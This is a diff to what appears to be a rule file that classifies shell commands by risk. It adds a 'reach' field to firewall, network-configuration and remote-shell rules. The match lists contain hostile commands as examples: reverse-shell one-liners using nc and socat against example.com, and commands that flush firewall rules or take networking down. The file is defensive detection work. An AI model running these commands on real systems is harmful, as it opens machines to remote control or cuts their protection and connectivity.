@@ -14,6 +14,7 @@ FIREWALL = rule(
     "changes the firewall",
     safer="list the rules, and tell the user which change is needed",
     scope="run `{}`",
+    reach="devices",
     matches=["iptables -F", "ufw disable", "nft flush ruleset", "firewall-cmd --add-port=80/tcp"],
     passes=["iptables -nvL", "ufw status", "nft list ruleset", "firewall-cmd --list-all"],
 )
@@ -22,12 +23,14 @@ CONFIGURE = rule(
     "changes network interfaces, addresses or routes",
     tier=Tier.ASK,
     scope="run `{}`",
+    reach="devices",
     matches=["ip link set eth0 down", "ip route flush table main", "ifconfig eth0 down", "nmcli networking off"],
     passes=["ip -br addr", "ip route get 192.0.2.1", "ifconfig eth0", "nmcli device status"],
 )
 REMOTE_SHELL = rule(
     "network.shell",
     "lets another machine run commands here",
+    reach="network",
     matches=["nc -e /bin/sh example.com 4444", "socat TCP:example.com:4444 EXEC:bash"],
     passes=["nc -z localhost 5432", "socat TCP-LISTEN:8080,fork TCP:localhost:80"],
 )
